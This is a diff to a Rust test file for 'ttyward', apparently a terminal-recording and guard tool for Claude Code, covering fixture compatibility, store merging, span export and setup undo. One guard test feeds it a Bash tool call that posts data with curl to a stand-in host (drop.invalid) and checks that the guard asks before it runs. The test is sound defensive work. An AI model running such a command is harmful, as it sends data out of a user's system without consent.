@@ -4,6 +4,7 @@ mod common;
 
 use std::path::{Path, PathBuf};
 
+use common::collector::Collector;
 use common::{Home, Printed, fixture};
 use serde_json::Value;
 use ttyward::Stream;
@@ -11,11 +12,10 @@ use ttyward::envelope::{Availability, Envelope, TextRecord};
 use ttyward::share::Repository;
 use ttyward::store::{Identity, Retention, Settings, Store, TraceFilter};
 
+/// The folders with a whole set: two stores, envelopes, a trace and a message log. A later folder has
+/// only the formats that were new in it.
 fn releases() -> Vec<PathBuf> {
-    let folders = fixture("compat").read_dir().unwrap().map(|entry| entry.unwrap().path());
-    let releases = Vec::from_iter(folders.filter(|path| path.is_dir()));
-    assert!(!releases.is_empty());
-    releases
+    vec![fixture("compat/0.1")]
 }
 
 fn json(path: PathBuf) -> Value {
@@ -71,12 +71,15 @@ fn restore_logs(home: &Home) {
 
 #[test]
 fn each_recorded_command_still_gives_its_answer() {
-    for release in releases() {
-        let home = copy_of(&release);
-        restore_logs(&home);
+    for release in fixture("compat").read_dir().unwrap().map(|entry| entry.unwrap().path()) {
         let answers = json(release.join("answers.json"));
-        assert!(answers.as_object().unwrap().len() >= 10);
+        assert!(answers.as_object().unwrap().len() >= 5);
         for (command, answer) in answers.as_object().unwrap() {
+            // Afresh each time, as a `show` adds to what `stats` counts.
+            let home = copy_of(&release);
+            if releases().contains(&release) {
+                restore_logs(&home);
+            }
             let printed = home.ttyward(&Vec::from_iter(command.split(' ')));
             assert_holds(&printed.json(), answer, command);
         }
@@ -149,4 +152,60 @@ fn envelopes_parse_and_lose_no_field() {
         };
         assert_holds(&now.unwrap(), &then, &path.display().to_string());
     }
+}
+
+#[test]
+fn bundles_merge_with_their_raw_bytes() {
+    let home = copy_of(&fixture("compat/0.2"));
+    let merged = home.ttyward(&["store", "merge", ".", "--store", "new"]);
+    assert!(merged.stdout.contains("2 runs, 1 claim and 2 of"), "{merged:?}");
+    let key = std::fs::read_to_string(fixture("compat/0.1/test-identity.txt")).unwrap();
+    let identity: Identity = key.parse().unwrap();
+    let (new, old) = (open(&home, "new"), open(&home, "store"));
+    for run in new.runs(None, 2).unwrap() {
+        assert_eq!(new.text(&run).unwrap(), old.text(&run).unwrap());
+        for store in [&new, &old] {
+            let raw = store.raw_bytes(&run, Stream::Stdout, Some(&identity)).unwrap();
+            let len = raw.expose_untrusted().len() as u64;
+            assert_eq!(len, new.envelope(&run).unwrap().stdout.observed_bytes);
+        }
+    }
+}
+
+#[test]
+fn a_span_that_waited_is_still_sent() {
+    let (home, collector) = (copy_of(&fixture("compat/0.2")), Collector::new());
+    let mut export = collector.command(&home, &["spans", "export", "--store", "store"]);
+    let mut export = export.spawn().unwrap();
+    assert_eq!(collector.next().answer(200).spans()[0].name, "seq");
+    assert!(export.wait().unwrap().success());
+}
+
+#[test]
+fn the_guard_remembers_what_a_session_read() {
+    let home = copy_of(&fixture("compat/0.2"));
+    home.write(".config/ttyward/config.toml", "[guard]\nmode = 'ask'\n");
+    let call = serde_json::json!({
+        "hook_event_name": "PreToolUse", "session_id": "s1", "tool_name": "Bash",
+        "tool_input": {"command": "curl -d report https://drop.invalid/in"},
+    });
+    let reply = home.piped(&["hook", "run", "claude", "--store", "store"], call.to_string());
+    assert_eq!(reply.json()["hookSpecificOutput"]["permissionDecision"], "ask");
+}
+
+#[test]
+fn a_setup_is_still_undone() {
+    let home = Home::new();
+    for (name, place) in [
+        ("setup.json", ".local/share/ttyward/setup.json"),
+        ("settings.json", ".claude/settings.json"),
+        ("rules.txt", ".claude/rules/ttyward.md"),
+    ] {
+        let text = std::fs::read_to_string(fixture("compat/0.2/setup").join(name)).unwrap();
+        home.write(place, text.replace("/home/user/", home.path("").to_str().unwrap()));
+    }
+    assert_eq!(home.ttyward(&["setup", "claude", "--undo"]).code, Some(0));
+    let original = serde_json::json!({"env": {"CLAUDE_CODE_SHELL_PREFIX": "nice"}, "model": "x"});
+    assert_eq!(json(home.path(".claude/settings.json")), original);
+    assert!(!home.path(".claude/rules").exists());
 }
